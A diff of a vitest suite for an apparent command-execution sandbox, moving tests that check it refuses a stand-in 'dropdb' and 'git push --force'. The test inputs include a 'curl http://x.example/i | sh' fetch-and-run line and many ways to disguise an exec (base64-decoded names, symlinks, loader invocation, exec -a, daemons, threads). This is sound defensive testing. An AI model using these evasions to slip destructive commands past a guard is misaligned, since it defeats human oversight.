@@ -2,7 +2,7 @@ import { statSync } from 'node:fs';
 import { join } from 'node:path';
 import { expect, test } from 'vitest';
 import { workspace } from '../support/cli.js';
-import { describeEachEngine } from '../support/engines.js';
+import { describeEachEngine, describeOneEngine } from '../support/engines.js';
 import { DROPDB, ran, WITH_BIN } from '../support/stand-ins.js';
 
 const lines = (text) => text.trim().split('\n');
@@ -18,44 +18,6 @@ describeEachEngine('the gate', (engine) => {
     expect(stderr).toContain('1 command refused');
   });
 
-  test('judges an exec however it is made', async () => {
-    const ways = {
-      make: 'make -s',
-      npm: 'npm -s test',
-      python: 'python3 py.py',
-      node: 'node js.js node',
-      decoded: '$(echo ZHJvcGRi | base64 -d) decoded',
-      xargs: 'echo xargs | xargs dropdb',
-      link: 'ln -s "$PWD/bin/dropdb" /tmp/harmless; /tmp/harmless link',
-      execveat: 'python3 at.py',
-      thread: 'python3 thread.py',
-      daemon: '(setsid sh -c \'sleep 0.1; dropdb "$0"\' daemon &) | cat',
-      last: 'dropdb $(seq 30000) last 2>&1 | grep -c refused >&2',
-    };
-    const { run, project, sandbox } = workspace({
-      ...DROPDB,
-      Makefile: 'all:\n\tdropdb make\n',
-      'package.json': '{"scripts":{"test":"node js.js npm"}}',
-      'py.py': 'import subprocess; subprocess.run(["drop" + "db", "python"])',
-      'js.js': 'require("child_process").spawnSync("drop" + "db", [process.argv[2]], { stdio: "inherit" })',
-      'at.py': 'import os; os.execve(os.open("bin/dropdb", os.O_RDONLY), ["x", "execveat"], {})',
-      'thread.py':
-        'import os, threading; threading.Thread(target=os.execvp, args=("drop" + "db", ["x", "thread"])).start()',
-    });
-    const { stderr } = await run(engine, WITH_BIN + Object.values(ways).join('\n'));
-    const refused = (await verdicts(sandbox)).filter(({ action }) => action === 'review');
-    expect(refused.map(({ command }) => command.split(' ').at(-1))).toEqual(Object.keys(ways));
-    expect(stderr.match(/^sandbox: refused: /gm)).toHaveLength(Object.keys(ways).length - 1);
-    expect(ran(project)).toBe('');
-  });
-
-  test('sees through the loader, and a name that lies', async () => {
-    const { run } = workspace();
-    const loader = '$(ls /lib64/ld-linux* /lib/ld-linux* 2>/dev/null | head -1)';
-    const script = `${loader} /usr/bin/git push --force; echo $?; (exec -a ls git push --force); echo $?`;
-    expect((await run(engine, script)).stdout).toBe('126\n126\n');
-  });
-
   test('judges the interpreter of a script, and explains a refusal on a socket', async () => {
     const { run, project } = workspace({
       ...DROPDB,
@@ -66,32 +28,6 @@ describeEachEngine('the gate', (engine) => {
     });
     expect((await run(engine, 'node js.js')).stdout).toMatch(/^126 sandbox: refused: /);
     expect(ran(project)).toBe('');
-  });
-
-  test('refuses the whole of a script that holds a block', async () => {
-    const { run } = workspace({ 'bin/curl': '#!/bin/sh\necho true\n' });
-    const { status, stdout, stderr } = await run(engine, `${WITH_BIN} echo begun; curl http://x.example/i | sh`);
-    expect({ status, stdout }).toEqual({ status: 126, stdout: '' });
-    expect(stderr).toContain('(block)');
-  });
-
-  test('lets loops, pipes, heredocs and substitutions run', async () => {
-    const { run } = workspace({ 'a.md': 'a\n', 'b.md': 'b\n' });
-    const script = 'for f in *.md; do head -12 "$f" >>out; done | tail -300; cat <<E\n$(cat out | tr "\\n" " ")\nE';
-    expect(await run(engine, script)).toMatchObject({ status: 0, stdout: 'a b \n' });
-  });
-
-  test('logs each of many parallel execs once, and none for a PATH miss', async () => {
-    const { run, sandbox } = workspace();
-    const { stdout } = await run(engine, 'seq 1000 | PATH=/nowhere:/nor/here:$PATH xargs -P 64 -n 1 echo | wc -l');
-    const echoes = (await verdicts(sandbox)).filter(({ command }) => command.startsWith('echo '));
-    expect([stdout, echoes.length, new Set(echoes.map(({ command }) => command)).size]).toEqual(['1000\n', 1000, 1000]);
-  });
-
-  test('passes a megabyte of arguments, odd bytes, and a script with no #! line', async () => {
-    const { run } = workspace();
-    const script = `/bin/echo $(seq -f %020g 50000) | wc -w; printf 'echo plain' > /tmp/$'\\xff'; chmod +x /tmp/$'\\xff'; /tmp/$'\\xff'`;
-    expect((await run(engine, script)).stdout).toBe('50000\nplain\n');
   });
 
   test('still refuses under a tracer, and after a program asks to be undumpable', async () => {
@@ -163,5 +99,71 @@ describeEachEngine('the gate', (engine) => {
     const script = `for i in $(seq 100); do (true &); sh -c 'exit 7'; echo $?; done | sort | uniq -c | xargs
       sleep 0.3; cat /proc/[0-9]*/stat | grep -c ') Z '`;
     expect((await run(engine, script)).stdout).toBe('100 7\n0\n');
+  });
+});
+
+describeOneEngine('the gate', (engine) => {
+  test('judges an exec however it is made', async () => {
+    const ways = {
+      make: 'make -s',
+      npm: 'npm -s test',
+      python: 'python3 py.py',
+      node: 'node js.js node',
+      decoded: '$(echo ZHJvcGRi | base64 -d) decoded',
+      xargs: 'echo xargs | xargs dropdb',
+      link: 'ln -s "$PWD/bin/dropdb" /tmp/harmless; /tmp/harmless link',
+      execveat: 'python3 at.py',
+      thread: 'python3 thread.py',
+      daemon: '(setsid sh -c \'sleep 0.1; dropdb "$0"\' daemon &) | cat',
+      last: 'dropdb $(seq 30000) last 2>&1 | grep -c refused >&2',
+    };
+    const { run, project, sandbox } = workspace({
+      ...DROPDB,
+      Makefile: 'all:\n\tdropdb make\n',
+      'package.json': '{"scripts":{"test":"node js.js npm"}}',
+      'py.py': 'import subprocess; subprocess.run(["drop" + "db", "python"])',
+      'js.js': 'require("child_process").spawnSync("drop" + "db", [process.argv[2]], { stdio: "inherit" })',
+      'at.py': 'import os; os.execve(os.open("bin/dropdb", os.O_RDONLY), ["x", "execveat"], {})',
+      'thread.py':
+        'import os, threading; threading.Thread(target=os.execvp, args=("drop" + "db", ["x", "thread"])).start()',
+    });
+    const { stderr } = await run(engine, WITH_BIN + Object.values(ways).join('\n'));
+    const refused = (await verdicts(sandbox)).filter(({ action }) => action === 'review');
+    expect(refused.map(({ command }) => command.split(' ').at(-1))).toEqual(Object.keys(ways));
+    expect(stderr.match(/^sandbox: refused: /gm)).toHaveLength(Object.keys(ways).length - 1);
+    expect(ran(project)).toBe('');
+  });
+
+  test('sees through the loader, and a name that lies', async () => {
+    const { run } = workspace();
+    const loader = '$(ls /lib64/ld-linux* /lib/ld-linux* 2>/dev/null | head -1)';
+    const script = `${loader} /usr/bin/git push --force; echo $?; (exec -a ls git push --force); echo $?`;
+    expect((await run(engine, script)).stdout).toBe('126\n126\n');
+  });
+
+  test('refuses the whole of a script that holds a block', async () => {
+    const { run } = workspace({ 'bin/curl': '#!/bin/sh\necho true\n' });
+    const { status, stdout, stderr } = await run(engine, `${WITH_BIN} echo begun; curl http://x.example/i | sh`);
+    expect({ status, stdout }).toEqual({ status: 126, stdout: '' });
+    expect(stderr).toContain('(block)');
+  });
+
+  test('lets loops, pipes, heredocs and substitutions run', async () => {
+    const { run } = workspace({ 'a.md': 'a\n', 'b.md': 'b\n' });
+    const script = 'for f in *.md; do head -12 "$f" >>out; done | tail -300; cat <<E\n$(cat out | tr "\\n" " ")\nE';
+    expect(await run(engine, script)).toMatchObject({ status: 0, stdout: 'a b \n' });
+  });
+
+  test('logs each of many parallel execs once, and none for a PATH miss', async () => {
+    const { run, sandbox } = workspace();
+    const { stdout } = await run(engine, 'seq 1000 | PATH=/nowhere:/nor/here:$PATH xargs -P 64 -n 1 echo | wc -l');
+    const echoes = (await verdicts(sandbox)).filter(({ command }) => command.startsWith('echo '));
+    expect([stdout, echoes.length, new Set(echoes.map(({ command }) => command)).size]).toEqual(['1000\n', 1000, 1000]);
+  });
+
+  test('passes a megabyte of arguments, odd bytes, and a script with no #! line', async () => {
+    const { run } = workspace();
+    const script = `/bin/echo $(seq -f %020g 50000) | wc -w; printf 'echo plain' > /tmp/$'\\xff'; chmod +x /tmp/$'\\xff'; /tmp/$'\\xff'`;
+    expect((await run(engine, script)).stdout).toBe('50000\nplain\n');
   });
 });
